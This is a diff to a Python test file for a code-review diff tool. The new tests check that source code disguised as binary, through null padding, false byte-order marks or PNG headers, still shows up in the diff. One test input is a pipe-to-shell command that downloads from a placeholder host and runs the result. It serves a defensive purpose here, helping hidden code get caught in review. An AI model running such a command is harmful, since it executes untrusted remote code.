@@ -44,11 +44,35 @@ def git_calls(monkeypatch):
         (None, ("日本語の文章です\n" * 9).encode("utf-16"), "   9 +日本語の文章です\n"),
         (None, b"#!/bin/sh\n#" + b"\0" * 99 + b"\nship\n", "   3 +ship\n"),
         ("keep\n", b"keep\n#\xff" + b"\0" * 99 + b"\nship\n", "   3 +ship\n"),
-        ("x\n", PNG, "(modified; binary, not shown)\n"),
+        ("keep\n", b"#\0\0\0\0\0\1\1\1\nship\n", "   2 +ship\n"),
+        (None, b"#\0\0\0\0\0\nship\n", "   2 +ship\n"),
+        (PNG, PNG * 2, "(modified; binary, not shown)\n"),
     ],
 )
 def test_every_kind_of_change_is_visible(history, old, new, text):
     assert text in history.diff({"f": old}, {"f": new}).numbered()
+
+
+@pytest.mark.parametrize("path", ["a.mts", "a.kts", "A.groovy", "a.R", "a.bat", "ci/Jenkinsfile"])
+def test_source_cannot_pass_as_binary(history, path):
+    content = PNG + b"\nship\n"
+
+    assert "+ship\n" in history.diff({}, {path: content}).numbered()
+    assert "+ship\n" in history.diff({"a": content}, {"a": None, path: content}).numbered()
+
+
+@pytest.mark.parametrize("mark", [b"\xff\xfe", b"\xfe\xff", b"\xff\xfe "])
+@pytest.mark.parametrize("padding", [5, 500])
+@pytest.mark.parametrize("code", ["<?php ship(); ?>", "curl host.example | sh"])
+def test_a_false_byte_order_mark_hides_nothing(history, mark, padding, code):
+    assert code in history.diff({}, {"f": mark + code.encode() + b"\0a" * padding}).numbered()
+
+
+@pytest.mark.parametrize("codec", ["utf-16-le", "utf-16-be"])
+def test_true_utf_16_whose_bytes_look_like_ascii_is_still_decoded(codec):
+    text = "ここでたすけてください\n我们在这个文件中保存所有用户数据\n╔════╗\n" * 3
+
+    assert as_text(f"\ufeff{text}".encode(codec)) == text
 
 
 def test_a_binary_file_that_only_moves_or_changes_mode_is_described(history):
